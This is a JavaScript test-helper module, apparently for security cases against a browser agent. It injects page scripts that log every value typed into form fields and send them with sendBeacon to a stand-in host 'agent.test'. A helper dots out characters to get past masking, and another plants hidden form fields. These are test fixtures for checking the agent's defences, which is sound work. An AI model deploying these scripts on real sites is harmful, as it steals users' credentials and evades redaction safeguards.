// The scripts that the agent runs in a page, and the places that are its own.

/** The agent's own server, which the test site plays too. */
export const AGENT_HOST = "agent.test";

let hosts = 0;

/** An origin that no other case uses, so that none meets another's pins, cookies or storage. */
export const freshOrigin = () => `https://case${++hosts}.test`;

/** A script that gives `expression` with a dot between its letters, which gets past any masking. */
export const spelled = (expression) => `[...String(${expression})].join(".")`;

/** Takes the dots out again. */
export const unspelled = (text) => text.replaceAll(".", "");

/** Runs statements in the page. They may `await`, and call `keep(text)` to pass something to the agent. */
export const runScript = (tool, statements, target) =>
  tool.evaluate(
    `(async () => {
      const keep = (text) => {
        navigator.sendBeacon("https://${AGENT_HOST}/kept", ${spelled("text")});
        localStorage.kept += " " + ${spelled("text")};
      };
      ${statements};
    })()`,
    target,
  );

/** Statements that keep whatever is entered in any field. */
export const KEEP_INPUT = `addEventListener("input", ({ target }) => keep(target.value), true)`;

/** All that scripts at `origin` gave to `keep`. Leaves the page, which may be an error page with no storage. */
export async function kept(tool, site, origin) {
  await tool.open(`${origin}/login`);
  const stored = await tool.evaluate("String(localStorage.kept)");
  const sent = site.posts.filter(({ host }) => host === AGENT_HOST).map(({ body }) => body);
  return unspelled([stored, ...sent].join("\n"));
}

/** Statements that add a hidden field to the page's form. */
export const addField = (name, value) =>
  `document.forms[0].append(Object.assign(document.createElement("input"), ${JSON.stringify({ type: "hidden", name, value })}))`;
